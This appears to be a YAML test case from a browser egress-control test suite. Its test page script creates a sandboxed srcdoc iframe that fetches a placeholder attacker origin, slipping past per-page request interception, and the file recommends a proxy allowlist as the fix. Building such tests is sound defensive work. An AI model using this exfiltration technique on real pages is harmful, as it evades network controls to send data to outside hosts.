id: browser/sandboxed-frame
kind: hostile
purpose: Sends a request from a sandboxed frame, which has neither an address nor an origin.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Interception in one page misses this.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => {
        const send = `fetch("{{attacker-web.origin}}/{{mark}}", { mode: "no-cors" }).finally(() => parent.postMessage("over", "*"))`;
        load("iframe", { sandbox: "allow-scripts", srcdoc: `<script>${send}<\/script>` });
        return once(window, "message");
      });
    </script>
